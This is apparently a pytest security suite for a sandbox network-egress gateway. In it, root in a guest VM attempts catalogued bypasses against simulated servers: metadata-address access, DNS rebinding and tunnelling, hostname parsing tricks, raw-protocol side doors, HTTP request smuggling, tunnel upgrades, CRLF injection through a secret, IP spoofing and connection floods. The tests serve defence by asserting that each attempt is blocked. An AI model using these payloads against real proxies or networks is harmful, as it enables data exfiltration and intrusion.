"""Root in a real guest tries each class of bypass that docs/security.md lists.

Each test is judged by what the simulated servers received.
"""

import itertools
import os
import signal
import subprocess
import time

import dns.edns
import dns.message
import dns.rcode
import pytest
from e2b import Sandbox, Secret

from engine.egress.gateway.listeners import MAX_FLOWS
from engine.egress.gateway.tenant import MAX_WILDCARD_NAMES
from engine.history.entries import MOST_KEPT, EntryKind
from engine.store.files import data_ranges
from engine.vm.machines import gateway_uid, host_name
from tests.support.egress import CANARY, curl, get, guest, injecting, only, root, send
from tests.support.guest import run_python
from tests.support.hellos import ECH, PADDING, hello, server_name
from tests.support.internet import ALLOWED, API, CDN, FORBIDDEN, HOST, RESOLVER
from tests.support.waiting import eventually

INTERNAL = ["10.9.8.7", "169.254.169.254", "168.63.129.16", "100.100.100.200", "192.168.0.1", HOST]


def has_filter(server):
    return host_name(server.data) in subprocess.check_output(["nft", "list", "tables"], text=True)


@pytest.fixture
def unfiltered(server):
    """Removes the host's packet filter, so that only the gateway's own checks are tested."""
    prelude = "from engine.egress.output_filter import OutputFilter; OutputFilter.ensure = lambda *_: None"
    server.restart(prelude=prelude)
    assert not has_filter(server)
    yield
    server.clear()
    server.stop()


def dig(sandbox, *queries, at="169.254.0.22", over="UDP"):
    replies = []
    for query in queries:
        packet = (
            dns.message.make_query(*query.split()) if isinstance(query, str) else query
        ).to_wire()
        sandbox.files.write(
            "/tmp/query", packet if over == "UDP" else len(packet).to_bytes(2) + packet
        )
        root(
            sandbox,
            f"exec 3<> /dev/{over.lower()}/{at}/53; cat /tmp/query >&3; timeout 20 dd bs=4k count=1 of=/tmp/reply <&3",
        )
        replies.append(
            dns.message.from_wire(
                bytes(sandbox.files.read("/tmp/reply", format="bytes"))[0 if over == "UDP" else 2 :]
            )
        )
    return replies


def records(reply):
    return (
        [each.to_text() for rrset in reply.answer for each in rrset]
        if reply.rcode() == 0
        else dns.rcode.to_text(reply.rcode())
    )


@pytest.mark.parametrize(
    "network",
    [None, {"allow_out": ["10.0.0.0/8", "169.254.0.0/16", HOST]}, only("*")],
    ids=["open", "listed", "star"],
)
def test_a4_internal_addresses_are_out_of_reach_whatever_is_allowed(
    server, internet, unfiltered, network
):
    sandbox = guest(network)
    names = {
        f"inside{n}.test": [address]
        for n, address in enumerate([*INTERNAL, "127.0.0.1", "0.0.0.0"])
    }
    internet.zone |= names
    for address in (*INTERNAL, "169.254.0.22"):
        send(sandbox, address, 80, get(address))
    send(sandbox, ALLOWED, 80, *map(get, names))
    assert {(address, port) for address, port in internet.syns} <= {(ALLOWED, 80)}
    assert "says hello" in curl(sandbox, "http://allowed.test")
    assert "private_address" in server.reasons(sandbox)


def test_a4_rebinding_gains_nothing(internet, unfiltered):
    sandbox, answers = (
        guest(only("flip.test")),
        itertools.cycle([[ALLOWED], ["10.9.8.7"], ["127.0.0.1", ALLOWED]]),
    )
    internet.zone["flip.test"] = lambda: next(answers)
    replies = send(sandbox, ALLOWED, 80, *[get("flip.test")] * 3)
    assert ["says hello" in reply for reply in replies] == [True, False, True]
    assert set(internet.syns) == {(ALLOWED, 80)}


def test_a4_d16_the_filter_holds_alone_and_comes_back(server, internet):
    def as_gateway(address, port):
        uid = str(gateway_uid(server.data))
        subprocess.run(
            ["setpriv", "--reuid", uid, "bash", "-c", f": < /dev/tcp/{address}/{port}"],
            stderr=subprocess.DEVNULL,
        )

    subprocess.run(["nft", "flush", "ruleset"], check=True)
    eventually(lambda: has_filter(server))
    assert "installed again" in server.log.read_text()
    for address in (*INTERNAL, "127.0.0.1"):
        as_gateway(address, 80)
    as_gateway("127.0.0.2", server.port)
    as_gateway(ALLOWED, 80)
    assert eventually(lambda: internet.syns) == [(ALLOWED, 80)]


def test_a5_a_name_is_read_one_way(internet):
    sandbox = guest(only("*.a.test", "allowed.test"))
    tricks = [
        "a.test",
        "xa.test",
        "forbidden.test\0.a.test",
        "forbidden.test%00.a.test",
        "x.a.test@forbidden.test",
    ]
    tricks += [
        "forbidden.test#.a.test",
        "allowed.test..",
        "allowed.test.forbidden.test",
        "[::1].a.test",
        "é.a.test",
        "0x5db80114",
    ]
    send(sandbox, FORBIDDEN, 80, *map(get, tricks))
    assert not internet.queries and not internet.syns
    send(sandbox, FORBIDDEN, 80, get("ALLOWED.Test."), get("b.c.a.test:80"))
    assert internet.hosts_asked() == ["allowed.test", "b.c.a.test"]
    assert internet.names_asked() == {"allowed.test", "b.c.a.test"}


def test_a6_dns_carries_nothing_out(internet):
    sandbox = guest(only())
    assert records(*dig(sandbox, "allowed.test A")) == "NXDOMAIN" and not internet.queries
    sandbox.update_network(only("allowed.test", "alias.test", "intranet.test"))
    marked = dns.message.make_query(
        "AlLoWeD.test", "A", options=[dns.edns.GenericOption(65001, CANARY.encode())], id=4242
    )
    replies = dig(
        sandbox,
        marked,
        "smuggled.forbidden.test A",
        "allowed.test TXT",
        "allowed.test HTTPS",
        "intranet.test A",
    )
    replies += dig(sandbox, "smuggled.allowed.test A", "alias.test A", at=RESOLVER, over="TCP")
    replies += dig(sandbox, "forbidden.test A", marked, at=RESOLVER)
    assert list(map(records, replies)) == [
        [ALLOWED],
        "NXDOMAIN",
        [],
        [],
        [],
        "NXDOMAIN",
        [FORBIDDEN],
        "NXDOMAIN",
        [ALLOWED],
    ]
    assert not replies[1].authority
    assert internet.names_asked() == {
        "allowed.test",
        "intranet.test",
        "alias.test",
        "forbidden.test",
    }  # The alias's target.
    assert all(
        asked != RESOLVER and not query.options and query.question[0].rdtype == 1
        for asked, query in internet.queries
    )
    assert [query.id for _, query in internet.queries].count(4242) < 2
    send(sandbox, FORBIDDEN, 80, get("forbidden.test"))
    assert not internet.syns


def test_a6_a_header_rule_grants_no_lookups(internet):
    sandbox = guest(only(API, rules=injecting("value", "*.api.test")))
    send(sandbox, API, 443, get("data.api.test"), sni="data.api.test")
    assert internet.requests[0].header("x-key") == ["value"] and not internet.queries


def test_a6_open_sandboxes_and_allowed_resolvers_look_up_anything(internet):
    sandbox = guest()
    replies = dig(sandbox, "any.test TXT", "missing.test A", "any.test HTTPS", "intranet.test A")
    assert list(map(records, replies)) == [['"text"'], "NXDOMAIN", [], []]
    sandbox.update_network(only(RESOLVER))
    assert (
        records(*dig(sandbox, "any.test A", at=RESOLVER)) == [API]
        and internet.queries[-1][0] == RESOLVER
    )
    assert records(*dig(sandbox, "other.test A")) == "NXDOMAIN"


def test_a7_there_are_no_side_doors(internet):
    sandbox = guest(only("allowed.test", dns_servers=[RESOLVER]))
    send(sandbox, RESOLVER, 853, b"x")
    send(sandbox, RESOLVER, 443, b"x")
    assert "says hello" in curl(sandbox, "http://allowed.test")
    assert set(internet.syns) == {(ALLOWED, 80)} and {asked for asked, _ in internet.queries} == {
        RESOLVER
    }
    sandbox.update_network(only("allowed.test", dns_servers=[]))
    assert records(*dig(sandbox, "allowed.test A")) == "NXDOMAIN"
    sandbox.update_network({})
    doors = f"""
        import socket, subprocess
        for protocol in (1, 4, 41, 47, 132):  # ICMP, two IP-in-IPs, GRE, SCTP.
            socket.socket(type=socket.SOCK_RAW, proto=protocol).sendto(bytes([8, 0, 247, 255]) + bytes(36), ("{ALLOWED}", 0))
        quic = socket.socket(type=socket.SOCK_DGRAM)
        quic.settimeout(20)
        quic.connect(("{ALLOWED}", 443))
        quic.send(b"x")
        try:
            quic.recv(1)
        except OSError as error:
            print(error.strerror)
        subprocess.run("sysctl -qw net.ipv6.conf.eth0.disable_ipv6=0; ping -6 -c1 -W1 ff02::1%eth0", shell=True, capture_output=True)
    """
    assert run_python(sandbox, doors, user="root", background=False).stdout == "No route to host\n"
    assert "100% packet loss" in root(sandbox, f"ping -c1 -W1 {ALLOWED}")
    assert not internet.other_packets


def test_a8_a_doubtful_hello_has_no_name(server, internet):
    server.restart("--egress-passthrough", "good-cdn.test")
    sandbox, good, bad = (
        guest(only("good-cdn.test", "allowed.test")),
        b"good-cdn.test",
        b"bad-cdn.test",
    )
    doubtful = [hello(), hello(server_name(good, bad)), hello(server_name(good), server_name(bad))]
    doubtful += [
        hello(server_name(good), (PADDING, bytes(17_000))),
        hello(server_name(good), (ECH, bytes(50))),
    ]
    send(sandbox, CDN, 443, *doubtful, hello(server_name(bad), record_bytes=3))
    assert not internet.syns and "encrypted_hello" in server.reasons(sandbox)

    def answers(payload):
        sandbox.files.write("/tmp/hello", payload)
        trickle = "head -c 9 /tmp/hello >&3; sleep 0.3; tail -c +10 /tmp/hello >&3"
        return (
            root(
                sandbox,
                f"exec 3<> /dev/tcp/{FORBIDDEN}/443; {trickle}; head -c 1 <&3 | od -An -tu1",
            )
            == "22"
        )

    assert answers(hello(server_name(good), (PADDING, bytes(9000)), record_bytes=1000))
    assert (internet.hellos, internet.syns) == (["good-cdn.test"], [(CDN, 443)])
    assert answers(hello(server_name(b"allowed.test"), (ECH, b"\0\0\1\0\1\7\0\1x\0\1y")))
    issuers = curl(sandbox, "-kv https://good-cdn.test https://allowed.test | grep issuer; :")
    assert issuers.index("Simulated public CA") < issuers.index("Sandbox egress CA")
    assert server.request("GET", f"/sandboxes/{sandbox.sandbox_id}").json()["network"][
        "tlsPassthrough"
    ] == ["good-cdn.test"]
    server.clear()
    server.stop()


def test_a9_other_ports_go_by_address_without_waiting(internet):
    sandbox = guest(only("good-cdn.test", ALLOWED))
    send(sandbox, CDN, 8443, get("good-cdn.test"), sni="good-cdn.test")
    assert not internet.syns
    assert "SSH-2.0" in root(sandbox, f"timeout 8 head -1 < /dev/tcp/{ALLOWED}/22")
    assert root(sandbox, f"echo words | socat -t 20 - TCP:{ALLOWED}:22").endswith("after your end")
    assert internet.received[22] == b"words\n"


def test_a10_no_request_is_smuggled(internet):
    sandbox, hidden = guest(only("good-cdn.test")), get("bad-cdn.test", "/smuggled")
    head, chunked, length = (
        b"POST / HTTP/1.1\r\nHost: good-cdn.test\r\n",
        b"Transfer-Encoding: chunked\r\n",
        b"Content-Length: %d\r\n",
    )
    send(
        sandbox,
        CDN,
        80,
        head + length % 0 + length % len(hidden) + b"\r\n" + hidden,
        head + length % (5 + len(hidden)) + chunked + b"\r\n0\r\n\r\n" + hidden,
        head + b"X: a\nContent-Length: 0\r\n\r\n" + hidden,
        head + b"X: a\r\n Host: bad-cdn.test\r\n\r\n",
        head + b"Transfer-Encoding: identity, chunked\r\n\r\n0\r\n\r\n" + hidden,
        head + b"Content-Length : 4\r\n\r\n" + hidden,
    )
    assert not internet.requests
    send(
        sandbox,
        CDN,
        80,
        head
        + chunked
        + b"Connection: close\r\n\r\n2;note=1\r\nhi\r\n0\r\nHost: bad-cdn.test\r\n\r\n",
        head + length % len(hidden) + b"Connection: close, content-length\r\n\r\n" + hidden,
    )
    assert [(each.path, each.body) for each in internet.requests] == [
        ("/", b"2\r\nhi\r\n0\r\n\r\n"),
        ("/", hidden),
    ]


def test_a11_no_tunnel_opens_inside_an_approved_flow(internet):
    sandbox, name, hidden = (
        guest(only("good-cdn.test")),
        "good-cdn.test",
        get("bad-cdn.test", "/tunnelled"),
    )
    websocket = ("Connection: Upgrade", "Upgrade: websocket", "Sec-WebSocket-Key: a2V5")
    send(
        sandbox,
        CDN,
        80,
        b"CONNECT good-cdn.test:80 HTTP/1.1\r\nHost: good-cdn.test\r\n\r\n" + hidden,
        get(name, "/first", last=False) + b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n" + hidden,
        get(name, "/false-101", "Connection: Upgrade", "Upgrade: h2c", last=False) + hidden,
        get(name, "/declined", *websocket, last=False) + hidden,
        get(name, "/false-101", *websocket, last=False) + hidden,
    )
    seen = [(each.path, each.header("upgrade")) for each in internet.requests]
    assert seen == [
        ("/first", []),
        ("/false-101", []),
        ("/declined", ["websocket"]),
        ("/false-101", ["websocket"]),
    ]
    sandbox.files.write(
        "/tmp/socket", get(name, "/websocket", *websocket, last=False) + b"\x01\x84\0\0\0\0ping"
    )
    assert root(sandbox, f"socat -t 15 - TCP:{CDN}:80,shut-none < /tmp/socket").endswith("ping")


def test_a12_a_missing_or_unsafe_secret_fails_the_request(server, internet):
    sandbox = guest({"rules": injecting("${e2b.secrets.key}", "*.test")})
    assert "secret_unusable" in curl(sandbox, "https://api.test")
    Secret.create("key", "a\r\nX-Injected: yes")
    assert "secret_unusable" in curl(sandbox, "https://api.test") and not internet.requests
    Secret.update("key", CANARY)
    curl(sandbox, "https://api.test")
    assert internet.requests[0].header("x-key") == [CANARY]


def test_a13_a_redirect_is_the_guests_to_follow(internet):
    Secret.create("key", CANARY)
    sandbox = guest(only("api.test", rules=injecting("${e2b.secrets.key}", "api.test")))
    assert "302" in curl(sandbox, "-iL https://api.test/redirect")
    assert internet.hosts_asked() == ["api.test"]
    sandbox.update_network(
        only("api.test", "sibling.test", rules=injecting("${e2b.secrets.key}", "api.test"))
    )
    assert "sibling.test says hello" in curl(sandbox, "-L https://api.test/redirect")
    assert [each.header("x-key") for each in internet.requests] == [[CANARY], [CANARY], []]


def test_a14_an_echoed_secret_reaches_no_guest_log_or_file(server, internet):
    Secret.create("key", CANARY)
    sandbox = guest({"rules": injecting("${e2b.secrets.key}", "api.test")})
    output = curl(
        sandbox, "-i --compressed https://api.test/echo https://api.test/gzip | tee /root/said"
    )
    output += curl(sandbox, "-X TRACE https://api.test/")
    assert (
        output.count("*" * len(CANARY)) == 3 and "encoded_reply" in output and "(trace)" in output
    )
    assert [
        (each.header("x-key"), each.header("accept-encoding")) for each in internet.requests
    ] == [([CANARY], ["identity"])] * 2
    assert (
        root(sandbox, "timeout 30 head -1 <(curl -sN https://api.test/events 2> /dev/null)")
        == "data: tick"
    )
    known = server.checkpoints()
    replies = [
        server.request("GET", path).text
        for path in ("/secrets", "/secrets/key", f"/sandboxes/{sandbox.sandbox_id}")
    ]
    assert CANARY not in repr([output, replies, server.decisions(sandbox)])
    sandbox.pause()
    checkpoint = (server.checkpoints() - known).pop()
    stored = [server.log, *server.data.glob("*.db*"), checkpoint / "memory", checkpoint / "disk"]
    assert not [path for path in stored if holds(path, CANARY)]
    assert holds(checkpoint / "memory", "key=****") and holds(checkpoint / "disk", "key=****")


def holds(path, text):
    with path.open("rb") as file:
        return any(
            text.encode() in os.pread(file.fileno(), end - start, start)
            for start, end in data_ranges(file.fileno())
        )


def test_a15_an_update_cuts_what_it_forbids_before_it_returns(server, internet):
    sandbox = guest(only("allowed.test", "api.test", FORBIDDEN, CDN))
    chatter = f"while echo x; do sleep 0.05; done > /dev/tcp/{FORBIDDEN}/22"
    flows = [
        chatter,
        *(
            f"curl -sN https://{name}/events?often > /root/{name}"
            for name in ("allowed.test", "api.test")
        ),
    ]
    flows.append(
        f"curl -skN --resolve good-cdn.test:443:{CDN} https://good-cdn.test/events?often > /root/cdn"
    )
    kept = [sandbox.commands.run(each, user="root", background=True, timeout=0) for each in flows][
        1
    ]
    eventually(lambda: len(internet.requests) == 3 and internet.received[22], timeout=60)
    sandbox.update_network(only("allowed.test", CDN, rules=injecting("new", "good-cdn.test")))
    time.sleep(0.5)  # For the origin's thread to read what was sent before.
    heard, size = internet.received[22], sandbox.files.get_info("/root/allowed.test").size
    eventually(lambda: [each.pid for each in sandbox.commands.list()] == [kept.pid])
    eventually(lambda: sandbox.files.get_info("/root/allowed.test").size > size)
    assert internet.received[22] == heard
    assert [each["reason"] for each in server.decisions(sandbox)].count("revoked") == 3


def test_a15_a_replaced_secret_is_not_sent_on_an_open_connection(internet):
    Secret.create("key", "old")
    sandbox = guest({"rules": injecting("${e2b.secrets.key}", "api.test")})
    client = sandbox.commands.run(
        f"socat - OPENSSL:{API}:443,verify=0,snihost=api.test", background=True, stdin=True
    )
    for expected, change in enumerate(
        (lambda: Secret.update("key", "new"), lambda: Secret.destroy("key")), 1
    ):
        sandbox.commands.send_stdin(client.pid, get("api.test", last=False))
        eventually(lambda count=expected: len(internet.requests) == count)
        change()
    sandbox.commands.send_stdin(client.pid, get("api.test"))
    assert "secret_unusable" in client.wait().stdout
    assert [each.header("x-key") for each in internet.requests] == [["old"], ["new"]] and len(
        internet.syns
    ) == 1


def test_a16_d4_there_is_no_gap_in_a_policy(server, internet):
    sandbox = guest(only(ALLOWED))
    retrying = f"while :; do for to in {FORBIDDEN} {ALLOWED}; do echo $$ > /dev/tcp/$to/22; done; sleep 0.02; done"
    sandbox.commands.run(
        f"({retrying}) 2> /dev/null", user="root", background=True, timeout=0
    ).disconnect()

    def gets_out():
        before = len(internet.syns)
        eventually(lambda: len(internet.syns) > before + 3, timeout=60)
        assert set(internet.syns) == {(ALLOWED, 22)}

    def stays_in():
        time.sleep(0.5)
        before = len(internet.syns)
        time.sleep(1)
        assert len(internet.syns) == before

    gets_out()
    sandbox.pause()
    sandbox.connect()
    gets_out()
    (fork,) = sandbox.fork(timeout=600)
    sandbox.kill()
    gets_out()
    server.restart()
    gets_out()
    for number in (signal.SIGKILL, signal.SIGSTOP):
        gateway = server.gateway_pid()
        os.kill(gateway, number)
        if number == signal.SIGSTOP:
            stays_in()
        eventually(lambda old=gateway: server.gateway_pid() not in (None, old))
        gets_out()
    server.crash()
    eventually(lambda: not server.gateway_pid())
    stays_in()
    server.start()
    gets_out()
    # A revocation that was recorded holds, even if the server died before applying it.
    server.arm("policy.committed", "kill")
    with pytest.raises(Exception, match=r"(?i)connect|closed|request"):
        fork.update_network({"allow_internet_access": False})
    server.process.wait()
    server.start()
    assert fork.is_running()
    stays_in()


def test_a17_no_sandbox_borrows_anothers_identity(server, internet):
    Secret.create("key", CANARY)
    first = guest({"rules": injecting("${e2b.secrets.key}", "api.test")})
    root(first, "/.runtime/bin/busybox httpd -p 8000 -h /etc")
    second = Sandbox.create(first.create_snapshot().snapshot_id, network=only("api.test"))
    root(second, "pkill busybox")
    curl(first, "https://api.test/first")
    curl(second, "https://api.test/second")
    assert [each.header("x-key") for each in internet.requests] == [[CANARY], []]
    internet.reset()
    second.update_network({})
    spoofing = "ip address add 169.254.0.25/32 dev eth0; curl -sS -m 2 --interface 169.254.0.25"
    root(second, f"{spoofing} http://{ALLOWED}")
    assert "e2b.local" not in curl(
        second, "http://169.254.0.22:8000/hostname http://169.254.0.22:1/"
    )
    curl(
        second,
        f"-k --resolve {first.get_host(8000)}:{HOST} https://{first.get_host(8000)}/hostname",
    )
    assert not internet.syns
    assert not [each for each in server.decisions(first) if each["detail"].endswith("/second")]


def test_a18_one_sandbox_cannot_use_up_the_gateway(server, internet):
    greedy, neighbour = guest(only("*.wild.test", ALLOWED)), guest(only("allowed.test"))
    flood = f"""
        import socket, time
        udp = socket.socket(type=socket.SOCK_DGRAM)
        for n in range(1500):
            for zone in (b"wild", b"deny"):
                udp.sendto(b"\\0\\1\\1\\0\\0\\1" + bytes(6) + b"\\4%04d\\4%s\\4test\\0\\0\\1\\0\\1" % (n, zone), ("169.254.0.22", 53))
            time.sleep(0.002)
        held = []
        for _ in range({MAX_FLOWS + 100}):
            try:
                held.append(socket.create_connection(("{ALLOWED}", 443)))
            except OSError:
                pass
        open("/tmp/full", "w").close()
        time.sleep(999)
    """
    run_python(greedy, flood)
    while not greedy.files.exists("/tmp/full"):
        assert "says hello" in curl(neighbour, "https://allowed.test")
    assert len(server.descriptors(server.gateway_pid())) < 2 * MAX_FLOWS + 50
    assert "says hello" in curl(neighbour, "https://allowed.test")
    asked = internet.names_asked() - {"allowed.test"}
    assert 100 < len(asked) <= MAX_WILDCARD_NAMES and all(
        name.endswith(".wild.test") for name in asked
    )
    assert {"too_many_names", "audit_limit"} <= server.reasons(greedy) and len(
        server.decisions(greedy)
    ) <= MOST_KEPT[EntryKind.DECISION] + 1
